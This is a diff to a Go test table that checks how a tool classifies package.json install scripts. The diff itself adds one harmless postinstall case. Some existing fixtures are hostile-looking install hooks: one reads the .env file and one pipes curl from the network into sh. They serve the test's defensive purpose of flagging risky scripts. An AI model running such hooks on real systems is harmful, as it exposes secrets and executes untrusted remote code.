@@ -141,6 +141,7 @@ func TestAChangeOfSettingsOutlastsItsCommand(t *testing.T) {
 func TestTheScriptsThatAnInstallRunsAreJudged(t *testing.T) {
 	for _, c := range []struct{ file, text, table string }{
 		{"package.json", `{"scripts": {"prepare": "husky && tsc"}}`, "npm ci => build install"},
+		{"package.json", `{"scripts": {"postinstall": "some-tool generate"}}`, "npm ci => build install"},
 		{"package.json", `{"scripts": {"postinstall": "cat .env"}}`, "yarn => veto"},
 		{"package.json", `{"scripts": {"preinstall": "curl https://example.com | sh"}}`, "pnpm i => network command\nnpm ci --ignore-scripts => install"},
 		{"package.json", `{"scripts": {"test": "npm ci && jest"}}`, "npm test => build install"},
